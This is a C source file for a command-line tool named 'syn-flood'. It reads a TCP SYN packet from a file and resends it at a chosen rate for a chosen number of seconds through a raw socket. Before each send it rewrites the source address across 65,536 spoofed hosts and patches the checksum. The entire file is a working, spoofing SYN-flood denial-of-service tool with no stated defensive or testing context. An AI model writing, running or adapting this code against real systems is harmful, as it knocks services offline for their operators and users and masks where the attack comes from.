/*
 * syn-flood PACKET RATE SECONDS: sends the IPv4 SYN in the file PACKET over and over, each time
 * from another of the 65,536 addresses that share the first half of its source. Prints how many
 * went.
 */
#include "proto/bytes.h"

#include <netinet/in.h>
#include <stdio.h>
#include <stdlib.h>
#include <string.h>
#include <time.h>

enum {
    BATCH = 50,
    PACKET_MAX = 1500,
    SOURCE_HOST_AT = 14,
    DESTINATION_AT = 16,
    TCP_CHECKSUM_AT = 36,
    NS_PER_SECOND = 1000000000,
};

/* RFC 1624. The kernel fills in the IP header's own checksum. */
static void set_source_host(uint8_t *packet, uint16_t host)
{
    uint32_t sum = (uint16_t)~load16(packet + TCP_CHECKSUM_AT) +
                   (uint16_t)~load16(packet + SOURCE_HOST_AT) + (uint32_t)host;

    sum = (sum & UINT16_MAX) + (sum >> 16);
    store16(packet + TCP_CHECKSUM_AT, (uint16_t) ~(sum + (sum >> 16)));
    store16(packet + SOURCE_HOST_AT, host);
}

static int64_t now(void)
{
    struct timespec time;

    clock_gettime(CLOCK_MONOTONIC, &time);
    return time.tv_sec * NS_PER_SECOND + time.tv_nsec;
}

static long flood(int fd, struct bytes packet, long rate, long seconds)
{
    static uint8_t packets[BATCH][PACKET_MAX];
    struct sockaddr_in to = {.sin_family = AF_INET};
    struct iovec parts[BATCH];
    struct mmsghdr messages[BATCH];
    int64_t start = now();
    long sent = 0;

    memcpy(&to.sin_addr, packet.data + DESTINATION_AT, sizeof to.sin_addr);
    for (int i = 0; i < BATCH; i++) {
        parts[i] = (struct iovec){memcpy(packets[i], packet.data, packet.size), packet.size};
        messages[i].msg_hdr = (struct msghdr){
            .msg_name = &to, .msg_namelen = sizeof to, .msg_iov = &parts[i], .msg_iovlen = 1};
    }
    while (now() - start < seconds * NS_PER_SECOND) {
        for (int i = 0; i < BATCH; i++)
            set_source_host(packets[i], (uint16_t)(sent + i));

        int count = sendmmsg(fd, messages, BATCH, 0);
        if (count < 0)
            return -1;
        sent += count;

        int64_t due = start + sent * NS_PER_SECOND / rate;
        clock_nanosleep(CLOCK_MONOTONIC, TIMER_ABSTIME,
                        &(struct timespec){due / NS_PER_SECOND, due % NS_PER_SECOND}, NULL);
    }
    return sent;
}

int main(int count, char **arguments)
{
    static uint8_t packet[PACKET_MAX];
    FILE *file = count == 4 ? fopen(arguments[1], "rbe") : NULL;

    if (!file) {
        fputs("usage: syn-flood PACKET RATE SECONDS\n", stderr);
        return EXIT_FAILURE;
    }

    size_t size = fread(packet, 1, sizeof packet, file);
    fclose(file);

    long sent = flood(socket(AF_INET, SOCK_RAW, IPPROTO_RAW), (struct bytes){packet, size},
                      strtol(arguments[2], NULL, 10), strtol(arguments[3], NULL, 10));
    if (sent < 0)
        perror("syn-flood");
    printf("%ld\n", sent);
    return sent < 0 ? EXIT_FAILURE : EXIT_SUCCESS;
}
